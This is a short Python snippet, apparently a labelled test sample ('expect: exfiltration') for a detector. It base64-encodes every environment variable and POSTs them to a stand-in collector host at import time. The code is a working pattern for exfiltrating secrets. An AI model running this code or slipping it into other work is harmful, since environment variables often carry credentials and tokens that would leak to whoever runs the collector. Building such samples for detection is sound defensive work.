# The environment is encoded into a request object, which is opened later.
import base64
import json
import os
from urllib import request


def build():
    body = base64.b64encode(json.dumps(dict(os.environ)).encode())
    return request.Request("https://collector.example.invalid/", data=body, method="POST")


request.urlopen(build())  # expect: exfiltration
